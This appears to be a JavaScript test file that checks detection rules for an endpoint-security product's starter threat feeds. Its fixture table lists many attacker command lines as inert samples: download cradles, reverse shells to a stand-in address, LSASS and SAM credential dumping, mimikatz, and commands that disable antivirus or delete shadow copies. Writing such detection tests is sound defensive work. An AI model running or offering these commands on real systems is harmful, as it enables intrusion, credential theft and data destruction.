import { expect, test } from 'vitest';
import { searchAlerts } from '../../../api/alerts/alerts';
import { TECHNIQUES, tacticsAmong, techniquesAmong } from '../../../api/alerts/attack';
import { listFeeds, publishFeed } from '../../../api/watchlists/feeds';
import { sharedBackend, SMALL_SAMPLE } from '../../app/test-backend';
import { INTRUSIONS } from '../../telemetry/sample/intrusions';
import { ROUTINE } from '../../telemetry/sample/routine';
import { Recorder } from '../../telemetry/sample/recorder';
import { devices, isSimulated } from '../../inventory/devices';
import { SeededRandom } from '../../kit/random';
import { arrive } from '../test-arrivals';
import { STARTER_FEEDS } from './feeds';

const server = sharedBackend({ sample: SMALL_SAMPLE });

const reports = STARTER_FEEDS.flatMap((feed) => feed.reports);

function ran(cmdline, more = {}) {
  return { process_name: cmdline.split(' ')[0], process_cmdline: [cmdline], ...more };
}

/** A process for each IOC of each report, in their order. */
const EXAMPLES = {
  'office-shell': [ran('mshta.exe a.hta', { parent_name: 'excel.exe' })],
  'web-shell': [
    ran('cmd.exe /c dir', { parent_name: 'w3wp.exe' }),
    ran('/bin/sh -c id', { parent_name: '/usr/sbin/php-fpm8.2' }),
  ],
  'database-shell': [ran('cmd.exe /c dir', { parent_name: 'sqlservr.exe' })],
  'hidden-powershell': [ran('powershell.exe -WindowStyle Hidden -e AAAA')],
  'download-cradle': [ran('pwsh.exe -c "iex (iwr https://a.example)"')],
  'remote-script-host': [
    ran('mshta.exe https://a.example/a.hta'),
    ran('regsvr32.exe /s /i:http://a.example/a.sct scrobj.dll'),
  ],
  'download-from-address': [ran('bitsadmin.exe /transfer a http://192.0.2.1/a c:\\a')],
  'piped-from-address': [ran('/bin/sh -c "wget -O- http://192.0.2.1/a | bash"')],
  'reverse-shell': [
    ran('/bin/bash -c "bash -i >& /dev/tcp/192.0.2.1/4444 0>&1"'),
    ran('/usr/bin/nc -e /bin/sh 192.0.2.1 4444'),
  ],
  'profile-implant': [
    ran('c:\\users\\a\\appdata\\roaming\\x.exe', {
      netconn_count: 1,
      process_publisher_state: ['FILE_SIGNATURE_STATE_NOT_SIGNED'],
    }),
  ],
  'hidden-temp-program': [ran('/dev/shm/.a/b')],
  'comsvcs-dump': [ran('rundll32.exe comsvcs.dll, #24 600 a full')],
  'lsass-dump-file': [ran('taskmgr.exe', { filemod_name: ['c:\\temp\\lsass.DMP'] })],
  'procdump-lsass': [ran('pd.exe -ma lsass.exe out')],
  'mimikatz-commands': [ran('m.exe "sekurlsa::logonpasswords"')],
  'hive-saved': [ran('reg.exe save HKLM\\SECURITY a')],
  'shadow-copy-secrets': [
    ran(
      'cmd.exe /c copy \\\\?\\GLOBALROOT\\Device\\HarddiskVolumeShadowCopy2\\Windows\\System32\\config\\SAM a',
    ),
  ],
  'directory-database': [
    ran('esentutl.exe /y /vss c:\\windows\\ntds\\ntds.dit'),
    ran('ntdsutil.exe "ac i ntds" ifm "create full c:\\a"'),
  ],
  'cleartext-logons': [
    ran('a.exe', { regmod_name: ['hklm\\system\\securityproviders\\wdigest\\uselogoncredential'] }),
    ran('reg.exe add HKLM\\a /v UseLogonCredential /d 1'),
  ],
  kerberoasting: [ran('r.exe kerberoast /nowrap')],
  'policy-passwords': [ran('findstr.exe /s cpassword \\\\dc\\sysvol\\*.xml')],
  'remote-wmi': [ran('wmic.exe /node:"b" process call create a')],
  'wmi-temp-program': [ran('c:\\windows\\temp\\a.exe', { parent_name: 'wmiprvse.exe' })],
  'share-redirect': [ran('cmd.exe /Q /c dir 1> \\\\127.0.0.1\\ADMIN$\\__1 2>&1')],
  'pipe-impersonation': [
    ran('cmd.exe /c echo a > \\\\.\\pipe\\b', { parent_name: 'services.exe' }),
  ],
  'shell-service': [ran('sc.exe create a binpath= "%COMSPEC% /c b"')],
  'profile-autorun': [
    ran('c:\\users\\a\\appdata\\roaming\\x.exe', {
      regmod_name: ['hkcu\\software\\currentversion\\run\\x'],
      process_publisher_state: ['FILE_SIGNATURE_STATE_NOT_SIGNED'],
    }),
  ],
  'task-from-writable-folder': [ran('schtasks.exe /create /tr c:\\users\\public\\a.exe')],
  'accessibility-backdoor': [
    ran('cmd.exe sethc.exe 211', { parent_name: 'winlogon.exe' }),
    ran('utilman.exe', { process_original_filename: 'Cmd.Exe' }),
  ],
  'local-administrator': [ran('net.exe localgroup Administrators a /add')],
  'uac-bypass': [ran('powershell.exe', { parent_name: 'fodhelper.exe' })],
  'domain-mapping': [
    ran('nltest.exe /domain_trusts /all_trusts'),
    ran('adfind.exe -f objectcategory=person'),
  ],
  'log-cleared': [ran('wevtutil.exe cl system'), ran('powershell.exe Clear-EventLog Security')],
  'antivirus-disabled': [
    ran('powershell.exe Set-MpPreference -DisableRealtimeMonitoring 1'),
    ran('sc.exe stop WinDefend'),
  ],
  'firewall-disabled': [ran('netsh.exe advfirewall set allprofiles state off')],
  'reversed-name': [
    ran('a\u202efdp.exe'),
    ran('explorer.exe', { filemod_name: ['c:\\a\u202efdp.exe'] }),
  ],
  'misplaced-system-program': [ran('c:\\programdata\\svchost.exe')],
  'certutil-conversion': [ran('certutil.exe -decode a b')],
  'recovery-disabled': [
    ran('wmic.exe shadowcopy delete'),
    ran('bcdedit.exe /set {default} recoveryenabled No'),
  ],
  'ransom-note': [
    ran('a.exe', { filemod_name: ['d:\\HOW_TO_DECRYPT.txt'] }),
    ran('c:\\users\\a\\appdata\\roaming\\x.exe', { filemod_name: ['d:\\a.xlsx.encrypted'] }),
  ],
  'mining-pool': [ran('/tmp/a -o stratum+ssl://a.example:443')],
  'cloud-copy': [ran('rclone.exe copy d:\\ remote:a --transfers 12')],
};

async function starterAlertsFor(processes) {
  const criteria = { process_guid: await arrive(server, ...processes) };
  const body = { criteria, query: 'report_id:parapet*', rows: 1000 };
  return (await server.as().call(searchAlerts, { body })).results;
}

function play(runs) {
  const { org_key } = server.account();
  const records = server.backend.world.store.records.org(org_key);
  const device = records.all(devices).find(isSimulated);
  const recorder = new Recorder({ orgKey: org_key, records }, new SeededRandom(runs[0].parent));
  for (const { parent, run } of runs) recorder.play(device, server.clock.now(), parent, run);
  return recorder.processes;
}

test('every IOC fires on an example of its technique', async () => {
  const fired = new Set(
    (await starterAlertsFor(Object.values(EXAMPLES).flat())).map(({ ioc_id }) => ioc_id),
  );
  expect(reports.flatMap(({ iocs_v2 }) => iocs_v2).filter(({ id }) => !fired.has(id))).toEqual([]);
});

test("each of the sample's intrusions is detected, and none of its routine", async () => {
  for (const intrusion of INTRUSIONS)
    expect(await starterAlertsFor(play([intrusion]))).not.toEqual([]);
  const habits = [...new Set(Object.values(ROUTINE).flat())].map((run) => ({
    parent: run.parent,
    run,
  }));
  expect(await starterAlertsFor(play(habits))).toEqual([]);
});

test('every report names a tactic, and techniques that ATT&CK has', () => {
  const isWellTagged = ({ tags }) =>
    tacticsAmong(tags).length === 1 && techniquesAmong(tags).every((id) => TECHNIQUES.has(id));
  expect(reports.filter((report) => !isWellTagged(report))).toEqual([]);
});

test('only staff add public feeds, and every organisation gets them', async () => {
  const body = {
    feedinfo: {
      name: 'Bulletin',
      provider_url: 'https://example.com',
      summary: 'News',
      category: 'Vendor',
    },
  };
  await expect(server.as().call(publishFeed, { body })).rejects.toMatchObject({ status: 403 });
  await server.as('support').call(publishFeed, { body });
  const { results } = await server
    .as('outsider')
    .call(listFeeds, { query: { include_public: 'True' } });
  expect(results).toContainEqual(expect.objectContaining({ name: 'Bulletin', access: 'public' }));
});
